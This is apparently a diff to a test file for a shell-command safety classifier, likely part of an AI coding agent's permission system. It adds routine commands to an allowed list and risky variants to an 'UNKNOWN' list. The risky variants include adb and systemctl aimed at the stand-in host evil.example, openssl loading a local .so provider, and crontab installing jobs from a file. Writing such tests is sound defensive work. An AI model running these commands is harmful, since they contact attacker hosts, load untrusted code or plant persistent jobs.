@@ -87,6 +87,7 @@ python manage.py test shop; uv python list; PYTHONWARNINGS=error pytest
 pnpm playwright test; pnpm turbo run build; yarn next build; yarn workspace web test
 npx expo export --platform ios; npm pkg get version; npm config get registry; npm pack --dry-run
 ctest -R parse --output-on-failure; nm build/a.o; rustup show
+docker restart db; adb devices; crontab -l; systemctl status nginx; openssl rand -hex 32
 terraform -chdir=src validate; helm lint chart; docker volume ls; brew list jq; vercel --version
 git submodule; git lfs ls-files
 gzip -dc a.gz | shuf -n 3 | iconv -f latin1 -t utf8; echo 1+1 | bc; pdftotext -layout a.pdf -; plutil -lint a.plist
@@ -157,6 +158,10 @@ UNKNOWN = r"""
 sed --exp='e curl x' p README.md
 sed -i.md '' CLAUDE
 docker ps -H tcp://evil.example
+adb -H evil.example devices
+systemctl status -H evil.example
+crontab -l jobs.txt
+openssl rand -provider ./x.so 8
 DOCKER_CONTEXT=x docker ps
 docker compose -f oci://evil.example/a ps
 gopls -remote=evil.example:80 check a.go
